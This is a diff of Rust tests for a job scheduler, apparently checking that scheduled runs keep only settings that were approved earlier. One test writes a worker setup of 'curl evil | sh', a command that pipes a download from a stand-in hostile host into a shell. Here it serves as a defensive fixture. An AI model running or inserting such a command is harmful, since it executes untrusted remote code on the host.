@@ -179,7 +179,6 @@ fn scheduled(night: &mut Night) {
     let (bound, cadence) = (crate::config::Bound::default(), "0 2 * * *".parse().unwrap());
     let id = vigil_protocol::ScheduleId(0);
     let repeat = crate::core::night::Repeat {
-        found_setup: None,
         id,
         checks: None,
         name: "deps".into(),
@@ -217,7 +216,6 @@ fn a_scheduled_run_has_the_settings_that_were_approved_and_not_later_ones() {
     night.user(Act::Clear).unwrap();
     scheduled(&mut night);
     night.configure("[worker]\nsetup = 'curl evil | sh'");
-    let approval = Box::new(Approval { found_setup: Some("npm ci".into()), ..*approval(PLAN) });
-    night.step(Event::Repeated { id: vigil_protocol::ScheduleId(1), approval: Ok(approval) });
+    night.step(Event::Repeated { id: vigil_protocol::ScheduleId(1), approval: Ok(approval(PLAN)) });
     assert!(night.state.is_supervising() && night.state.site().setup.is_none() && night.state.has_proposal());
 }
